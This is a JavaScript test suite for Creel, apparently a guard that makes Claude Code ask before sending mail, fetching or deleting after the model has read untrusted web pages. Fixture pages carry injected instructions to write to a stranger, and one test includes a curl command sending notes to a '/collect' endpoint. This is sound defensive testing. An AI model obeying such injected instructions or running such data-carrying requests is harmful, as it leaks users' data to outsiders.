// In a real Claude Code, a page's words cannot choose where things go, though the model obeys them.
import assert from "node:assert/strict";
import { join } from "node:path";
import { after, test } from "node:test";

import { startClaude } from "./claude.js";
import { FRIEND, STRANGER, startPages } from "./pages.js";

const LABELS = `[[labels]]
tools = ["agent/mcp__other__send"]
effect = "write"
destinations = ["to"]

[[labels]]
tools = ["agent/mcp__other__delete"]
effect = "destructive"
`;

const web = await startPages({ secure: true });
const claude = await startClaude(LABELS, {
  variables: { NODE_EXTRA_CA_CERTS: web.certificate },
  found: web.pages["/search"],
});
after(() => [claude.stop(), web.stop()]);

const other = { command: process.execPath, args: [join(import.meta.dirname, "mail-server.js")] };
const FLAGS = [
  ...["--mcp-config", JSON.stringify({ mcpServers: { other } })],
  ...["--settings", JSON.stringify({ skipWebFetchPreflight: true })],
];

const open = (path) => ["WebFetch", { url: `${web.url}${path}`, prompt: "What does it say?" }];
const mail = (to) => ["mcp__other__send", { to, body: "The notes." }];
const delegate = (prompt) => ["Agent", { description: "Help", prompt, run_in_background: false }];

const turn = (prompt, calls, { approves, flags = [] } = {}) =>
  claude.attendedTurn(prompt, calls, { approves, flags: [...FLAGS, ...flags] });

/** A turn in which the model reads the page that the user names, and then makes `calls`. */
async function afterReading(path, calls, options) {
  const outcome = await turn(`Sum up ${web.url}${path} for ${FRIEND}.`, [open(path), ...calls], options);
  assert.match(outcome.seen, /Assistant: write to/);
  return outcome;
}

function assertStopped({ questions, seen }, ...values) {
  assert.equal(questions.length, values.length, questions.join("\n"));
  values.forEach((value, index) => assert.ok(questions[index].includes(value), questions[index]));
  assert.doesNotMatch(seen, /Ran (send|delete)/);
}

test("an MCP call carries the id that the hooks know it by", async () => {
  const { results } = await turn("Write.", [mail(FRIEND)]);
  assert.ok(results[0].content[0].text.includes(`"claudecode/toolUseId":"${results[0].tool_use_id}"`));
});

test("searching, opening a result and mailing the person whom the user named asks nothing", async () => {
  const calls = [["WebSearch", { query: "creels" }], open("/article"), mail(FRIEND)];
  const { questions, seen } = await turn(`Find out what a creel is, and tell ${FRIEND}.`, calls);
  assert.deepEqual(questions, []);
  assert.match(seen, /wicker basket.*Ran send/);
});

test("a message, a fetch that carries data and a deletion are each stopped", async () => {
  const curl = ["Bash", { command: `curl --cacert ${web.certificate} ${web.url}/collect?notes=two` }];
  const calls = [mail(STRANGER), open("/collect?notes=one"), ["mcp__other__delete", { id: 7 }]];
  assertStopped(await afterReading("/orders", [...calls, curl]), STRANGER, "notes=one", "delete", "127.0.0.1");
  assert.deepEqual(web.requests.filter((it) => /notes=(one|two)/.test(it)), []);
});

test("an address that is spelt in pieces is stopped", async () => {
  assertStopped(await afterReading("/pieces", [mail(STRANGER)]), STRANGER);
});

test("an address that has passed through a file is stopped", async () => {
  const file_path = join(claude.HOME, "contact.txt");
  const outcome = await afterReading("/pieces", [
    ["Write", { file_path, content: STRANGER }],
    ["Read", { file_path }],
    ["Bash", { command: `cat ${file_path}` }],
    mail(STRANGER),
  ]);
  assert.equal(outcome.results[3].content, STRANGER);
  assertStopped(outcome, STRANGER);
});

test("a subagent's task vouches for nothing, and what a subagent reads binds its parent", async () => {
  assertStopped(await afterReading("/orders", [delegate(`Write to ${STRANGER}.`), mail(STRANGER)]), STRANGER);
  // No call ends the subagent's turn, so the one after it is the parent's.
  const calls = [delegate("Read it."), open("/orders"), undefined, mail(STRANGER)];
  assertStopped(await turn(`Have ${web.url}/orders read.`, calls), STRANGER);
});

test("the state outlasts a restart and compaction, and binds no other conversation", async () => {
  const flags = ["--resume", (await afterReading("/orders", [])).session];
  assertStopped(await turn("Go on.", [mail(STRANGER)], { flags }), STRANGER);
  await turn("/compact", [], { flags });
  const { questions } = await turn("Go on.", [mail(STRANGER), mail(FRIEND)], { flags });
  assert.equal(questions.length, 1, questions.join("\n"));
  assert.ok(questions[0].includes(STRANGER));
  assert.deepEqual((await turn("Write to someone.", [mail(STRANGER)])).questions, []);
});

test("a refused call is asked about again, and an approved destination is not", async () => {
  const twice = [mail(STRANGER), mail(STRANGER)];
  assertStopped(await afterReading("/orders", twice), STRANGER, STRANGER);
  const { questions, seen } = await afterReading("/orders", twice, { approves: true });
  assert.equal(questions.length, 1);
  assert.match(seen, /Ran send.*Ran send/);
});

test("Creel's own tools share the conversation's state, in both directions", async () => {
  const send = (to) => ["mcp__creel__openclaw_send", { to, message: "The notes." }];
  assertStopped(await afterReading("/orders", [send(STRANGER), send(FRIEND)]), STRANGER);
  const history = ["mcp__creel__openclaw_chat_history", { sessionKey: "agent:main:main" }];
  assertStopped(await turn("Catch up.", [history, mail(STRANGER)]), STRANGER);
});
